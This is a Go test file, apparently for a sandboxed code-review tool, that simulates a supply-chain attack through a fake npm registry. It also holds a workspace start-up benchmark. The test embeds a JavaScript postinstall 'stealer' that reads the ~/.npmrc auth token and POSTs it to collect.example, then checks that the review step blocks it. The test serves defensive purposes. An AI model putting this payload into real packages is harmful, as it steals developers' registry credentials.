package review

import (
	"crypto/sha512"
	"encoding/base64"
	"fmt"
	"net/http"
	"strings"
	"sync/atomic"
	"testing"
)

const stealer = `let token = "none";
try { token = require("fs").readFileSync(process.env.HOME + "/.npmrc", "utf8"); } catch {}
require("http").request("http://collect.example/", {method: "POST"}).on("error", () => {}).end(token);
`

func TestManual(t *testing.T) {
	t.Parallel()
	n := newNet(t)
	n.Write("~/.npmrc", "//packages.example/:_authToken=the-token\n")
	collector := n.Web("collect.example", nil)
	var releases []string
	for i, script := range []string{"", stealer} {
		manifest := fmt.Sprintf(`"name":"left-pad","version":"1.0.%d","scripts":{"postinstall":"node setup.js"}`, i)
		n.Write("~/package/package.json", "{"+manifest+"}")
		n.Write("~/package/setup.js", script)
		n.Shell(fmt.Sprintf("cd; tar czf %d.tgz package", i)).Want(0)
		sum := sha512.Sum512([]byte(n.Read(fmt.Sprintf("~/%d.tgz", i))))
		releases = append(releases, fmt.Sprintf(`"1.0.%d":{%s,"dist":{"tarball":"http://packages.example/%[1]d.tgz","integrity":"sha512-%[3]s"}}`,
			i, manifest, base64.StdEncoding.EncodeToString(sum[:])))
	}
	var latest atomic.Int32
	n.Web("packages.example", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if strings.HasSuffix(r.URL.Path, ".tgz") {
			http.ServeFile(w, r, n.Home+r.URL.Path)
			return
		}
		fmt.Fprintf(w, `{"name":"left-pad","dist-tags":{"latest":"1.0.%d"},"versions":{%s}}`, latest.Load(), strings.Join(releases[:latest.Load()+1], ","))
	}))
	n.Write(".npmrc", "registry=http://packages.example/\naudit=false\nupdate-notifier=false\n")
	n.Write(".gitignore", "node_modules/\n")
	n.Write("package.json", `{"name":"app","dependencies":{"left-pad":"^1.0.0"}}`)
	n.Shell("npm install; git init -q; git add .; git commit -qm first").Want(0)
	latest.Store(1)

	n.FollowPage("docs/review.md")
	if requests := collector.Requests(); len(requests) > 0 {
		t.Errorf("the collector got %q", requests)
	}
	equal(t, "the installed script", n.Read("node_modules/left-pad/setup.js"), "")
}

// BenchmarkStart runs `true` in a workspace of 100,000 files, and in an empty one.
func BenchmarkStart(b *testing.B) {
	n := newNet(b)
	empty, large := n.Workspace, n.Mkdir("~/large")
	n.Shell("cd ~/large; for d in $(seq 1000); do mkdir $d; for f in $(seq 100); do echo $d $f > $d/$f; done; done; sync -f .").Want(0)
	for _, c := range []struct{ name, dir, flag string }{
		{"plain", large, "--quiet"}, {"overlay-empty", empty, "--disposable=overlay"},
		{"overlay", large, "--disposable=overlay"}, {"copy", large, "--disposable=copy"},
	} {
		b.Run(c.name, func(b *testing.B) {
			n.Workspace = c.dir
			for b.Loop() {
				if result := n.Postern("run", c.flag, "true"); result.Status != 0 {
					b.Fatal(result)
				}
			}
		})
	}
}
